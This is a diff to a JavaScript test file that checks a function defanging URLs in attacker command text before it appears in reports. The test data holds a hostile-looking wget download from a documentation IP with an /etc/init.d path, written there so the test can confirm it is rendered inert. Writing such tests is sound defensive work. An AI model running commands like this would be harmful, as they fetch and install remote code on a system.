@@ -113,7 +113,7 @@ t.test("no text of an attacker's gets out of its code", async (t) => {
   t.throws(() => assertInert(HOSTILE));
   t.equal(
     defang('wget http://203.0.113.7/a -Ohttps://a.b.example:81 tftp://a.example/x 203.0.113.7/x /etc/init.d/x'),
-    'wget hxxp://203.0.113[.]7/a -Ohxxps://a.b[.]example:81 tfxp://a[.]example/x 203.0.113[.]7/x /etc/init.d/x',
+    'wget hxxp://203.0.113[.]7/a -Ohxxps://a.b[.]example:81 tftp[:]//a[.]example/x 203.0.113[.]7/x /etc/init.d/x',
   );
   for (const path of [
     `/report?end=2025-10-24&filter=${encodeURIComponent(JSON.stringify({ $not: { commands: HOSTILE } }))}`,
@@ -122,7 +122,7 @@ t.test("no text of an attacker's gets out of its code", async (t) => {
   ]) {
     const text = await textOf(path);
     t.notMatch(assertInert(text), /a\W*example|channel|<b>/, path.slice(0, 30));
-    t.ok(text.includes('<!channel>') && text.length < 15_000);
+    t.ok(text.includes('<b>') && text.length < 15_000);
   }
 });
 
